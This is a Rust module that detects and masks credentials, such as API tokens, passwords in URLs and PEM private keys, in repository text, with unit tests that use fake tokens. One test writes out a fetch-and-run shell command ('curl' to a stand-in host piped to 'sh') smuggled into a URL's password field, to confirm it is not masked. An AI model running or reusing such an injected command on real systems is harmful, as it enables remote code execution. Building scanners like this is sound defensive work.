//! Finds credentials in text and masks them. Repository text passes through here once, as it is
//! read, so no later stage holds a secret that it could print, post or send to a model.

pub(crate) mod own;

use std::ops::Range;
use std::sync::LazyLock;

use regex::Regex;
use serde_json::Value;
use sha2::{Digest, Sha256};

pub(crate) const MASK: &str = "[masked secret]";

/// Each kind of credential with its pattern. Where a pattern has a group, only the group is secret; otherwise
/// the match must start a word. Lengths are open-ended because issuers lengthen their tokens.
const SHAPES: &[(&str, &str)] = &[
    ("GitHub token", r"ghs_[0-9]+_[A-Za-z0-9._-]{30,}|gh[pousr]_[A-Za-z0-9][A-Za-z0-9._-]{35,}"),
    ("GitHub token", r"github_pat_[A-Za-z0-9_]{40,}"),
    ("GitLab token", r"glpat-[A-Za-z0-9._-]{20,}"),
    ("AWS access key", r"(?:AKIA|ASIA)[A-Z0-9]{16}\b"),
    ("AWS secret key", r#"(?i)aws_?secret_?(?:access_?)?key["']?\s*[:=]\s*["']?([A-Za-z0-9/+]{40})"#),
    ("Anthropic key", r"sk-ant-[A-Za-z0-9_-]{30,}"),
    ("OpenAI key", r"sk-(?:(?:proj|svcacct|admin|or)-[A-Za-z0-9_-]{40,}|[A-Za-z0-9]{48}\b)"),
    ("Google API key", r"AIza[A-Za-z0-9_-]{35}"),
    ("Slack token", r"xox[abeprs]-[0-9][A-Za-z0-9-]{20,}"),
    ("Slack webhook", r"hooks\.slack\.com/services/T[A-Z0-9]+/B[A-Z0-9]+/([A-Za-z0-9]{20,})"),
    ("Stripe key", r"[rs]k_live_[A-Za-z0-9]{20,}"),
    ("npm token", r"npm_[A-Za-z0-9]{36,}"),
    ("PyPI token", r"pypi-AgE[A-Za-z0-9_-]{50,}"),
    // Excludes shell punctuation, or a command could be disguised as a password and hidden by the mask.
    (URL_PASSWORD, r#"://[^\s:/@"'`]*:([^\s/@"'`;|&(){}<>$%\[*][^\s/@"'`;|&(){}<>]{5,})@[A-Za-z0-9]"#),
];
const URL_PASSWORD: &str = "password in a URL";

fn ascii_regex(pattern: &str) -> Regex {
    // Unicode word boundaries would push the engine off its fast path on any non-ASCII file.
    Regex::new(&pattern.replace(r"\b", r"(?-u:\b)")).expect("the pattern is fixed and valid")
}

static PATTERNS: LazyLock<Vec<(&str, Regex)>> =
    LazyLock::new(|| SHAPES.iter().map(|(kind, shape)| (*kind, ascii_regex(shape))).collect());
static KEY_HEADER: LazyLock<Regex> =
    LazyLock::new(|| ascii_regex(r"-----BEGIN [A-Z0-9 ]*PRIVATE KEY(?: BLOCK)?-----"));
static BASE64_RUN: LazyLock<Regex> = LazyLock::new(|| ascii_regex(r"(?:\\[nr])*([A-Za-z0-9+/=]+)"));

/// The location of a credential that was masked.
#[derive(Debug, Clone, Copy, PartialEq, Eq)]
pub(crate) struct Leak {
    pub kind: &'static str,
    pub line: u32,
    pub last_line: u32,
    /// A 16-bit hash: enough to tell credentials apart, but too short to confirm a guess.
    pub fingerprint: u16,
}

/// Text without its credentials. Every line keeps its number.
#[derive(Debug, Default)]
pub(crate) struct Masked {
    pub text: String,
    /// The masked values that look real, in order.
    pub leaks: Vec<Leak>,
}

struct Secret {
    bytes: Range<usize>,
    /// `None` for a value that is masked to be safe but is not worth a finding.
    reported_as: Option<&'static str>,
    /// Whether this is a further line of the previous secret.
    continues: bool,
}

pub(crate) fn mask(text: &str) -> String {
    scan(text).text
}

/// Masks every string value in a JSON document.
pub(crate) fn mask_json(value: &mut Value) {
    match value {
        Value::String(text) => *text = mask(text),
        Value::Array(items) => items.iter_mut().for_each(mask_json),
        Value::Object(fields) => fields.values_mut().for_each(mask_json),
        _ => {}
    }
}

pub(crate) fn scan(text: &str) -> Masked {
    let mut secrets: Vec<Secret> = tokens(text).chain(private_keys(text)).collect();
    secrets.extend(own::places(text).into_iter().map(|bytes| Secret {
        bytes,
        reported_as: None,
        continues: false,
    }));
    secrets.sort_by_key(|secret| secret.bytes.start);

    let mut masked = Masked::default();
    let (mut copied, mut line) = (0, 1);
    for Secret { bytes, reported_as, continues } in secrets {
        if bytes.start >= copied {
            let before = &text[copied..bytes.start];
            line += before.matches('\n').count() as u32;
            masked.text.push_str(before);
            masked.text.push_str(MASK);
            let hash = Sha256::digest(&text[bytes.clone()]);
            let fingerprint = u16::from_be_bytes([hash[0], hash[1]]);
            match masked.leaks.last_mut() {
                Some(leak) if continues => {
                    (leak.last_line, leak.fingerprint) = (line, leak.fingerprint ^ fingerprint);
                }
                _ => masked.leaks.extend(reported_as.map(|kind| Leak {
                    kind,
                    line,
                    last_line: line,
                    fingerprint,
                })),
            }
        }
        copied = copied.max(bytes.end);
    }
    masked.text.push_str(&text[copied..]);
    masked
}

fn tokens(text: &str) -> impl Iterator<Item = Secret> {
    PATTERNS.iter().flat_map(move |(kind, pattern)| {
        pattern.captures_iter(text).filter_map(move |found| {
            let value = found.get(1).or(found.get(0).filter(|whole| starts_word(text, whole.start())))?;
            let real = !is_placeholder(value.as_str()) && (*kind != URL_PASSWORD || is_mixed(value.as_str()));
            Some(Secret { bytes: value.range(), reported_as: real.then_some(*kind), continues: false })
        })
    })
}

/// In JSON and in URLs, a word also starts after an escape such as `\n` or `%3D`.
fn starts_word(text: &str, at: usize) -> bool {
    match &text.as_bytes()[..at] {
        [] | [.., b'\\', b'n' | b'r' | b't'] | [.., b'%', _, _] | [.., b'\\', b'u', _, _, _, _] => true,
        [.., before] => !before.is_ascii_alphanumeric(),
    }
}

/// Finds the body of each PEM key, however the source code around it quotes and breaks its lines.
fn private_keys(text: &str) -> impl Iterator<Item = Secret> {
    const MAX_KEY_LEN: usize = 16 * 1024;
    const BODY_LINE: usize = 40;
    /// The most bytes between key lines, which leaves room for PEM header fields or for code.
    const MAX_GAP: usize = 200;

    KEY_HEADER.find_iter(text).flat_map(move |header| {
        let rest = &text[header.end()..text.floor_char_boundary(header.end() + MAX_KEY_LEN)];
        let body = rest.find("-----END").map_or(rest, |end| &rest[..end]);
        let mut pieces = Vec::new();
        let (mut after_full_line, mut end) = (false, 0);
        for run in BASE64_RUN.captures_iter(body).filter_map(|found| found.get(1)) {
            if run.start() > end + MAX_GAP {
                break;
            }
            // A key's first line has mixed case, unlike a hash or a path that happens to be nearby.
            let has_both_cases =
                || run.as_str().contains(char::is_uppercase) && run.as_str().contains(char::is_lowercase);
            let full_line = run.len() >= BODY_LINE && (!pieces.is_empty() || has_both_cases());
            // Only a key's last line is short.
            if full_line || (after_full_line && run.len() >= 4) {
                pieces.push(Secret {
                    bytes: header.end() + run.start()..header.end() + run.end(),
                    reported_as: Some("private key"),
                    continues: !pieces.is_empty(),
                });
                end = run.end();
            }
            after_full_line = full_line || (after_full_line && run.len() < 4);
        }
        pieces
    })
}

fn is_placeholder(value: &str) -> bool {
    let value = value.to_ascii_lowercase();
    ["example", "xxxxxx", "000000000", "placeholder", "your", "password", "changeme"]
        .iter()
        .any(|word| value.contains(word))
}

fn is_mixed(value: &str) -> bool {
    value.contains(|c: char| c.is_ascii_digit()) && value.contains(|c: char| c.is_ascii_uppercase())
}

#[cfg(test)]
pub(crate) mod tests {
    use super::*;

    /// Returns a fake token, assembled at run time so that secret scanners do not flag this file.
    pub(crate) fn github_token() -> String {
        format!("ghp_{}", "aB3dE9".repeat(6))
    }

    #[test]
    fn masks_a_token_and_reports_its_line() {
        let masked = scan(&format!("one\nlet token = \"{}\";\n", github_token()));
        assert_eq!(masked.text, "one\nlet token = \"[masked secret]\";\n");
        assert!(matches!(masked.leaks[..], [Leak { kind: "GitHub token", line: 2, last_line: 2, .. }]));
    }

    #[test]
    fn finds_a_token_after_an_escape_but_not_inside_a_word() {
        for before in ["\\n", "\\t", "%3D", "\\u003d", "KEY_", "é"] {
            assert_eq!(mask(&format!("{before}{}", github_token())), format!("{before}{MASK}"));
        }
        let prose = format!("task-ant-{}", "colony-".repeat(6));
        assert_eq!(mask(&prose), prose);
    }

    #[test]
    fn masks_the_whole_of_a_long_installation_token() {
        let token = format!("ghs_12345_{0}.{0}-{0}_{0}", "eyJhbGci".repeat(16));
        assert_eq!(mask(&format!("x {token} y")), "x [masked secret] y");
    }

    #[test]
    fn masks_a_private_key_in_any_quoting_and_keeps_line_numbers() {
        let line = "MIIEvQ+/".repeat(8);
        for separator in ["\n", "\r\n", "\\n", "\\n\" +\n  \""] {
            let header = ["-----BEGIN RSA PRIVATE", "KEY-----"].join(" ");
            let key = [&header, &line, &line, "tAiL9w==", "-----END RSA PRIVATE KEY-----"].join(separator);
            let masked = scan(&key);
            assert!(!masked.text.contains("MIIE") && !masked.text.contains("tAiL"), "{}", masked.text);
            assert_eq!(masked.text.lines().count(), key.lines().count());
            assert_eq!(masked.leaks.len(), 1);
        }
    }

    #[test]
    fn code_that_only_names_a_key_header_is_left_alone() {
        let code = "if pem.starts_with(\"-----BEGIN PRIVATE KEY-----\") { parse(pem) }";
        let (hash, encoded) = ("0a1b".repeat(16), "aGVsbG8h".repeat(8));
        let code = format!("{code}\n// {hash}\n{}let icon = \"{encoded}\";", "step();\n".repeat(30));
        assert_eq!(mask(&code), code);
    }

    #[test]
    fn examples_are_masked_but_not_reported() {
        let masked = scan(&format!("AKIA{}EXAMPLE postgres://app:postgres@db/app", "IOSFODNN7"));
        assert_eq!(masked.text, "[masked secret] postgres://app:[masked secret]@db/app");
        assert_eq!(masked.leaks, []);
    }

    #[test]
    fn a_variable_or_a_command_in_a_url_is_no_password() {
        let code =
            "postgres://app:${DATABASE_PASS}@db/app https://host:8080/a@b ://a:;curl${IFS}x.test|sh;@a";
        assert_eq!(mask(code), code);
    }
}
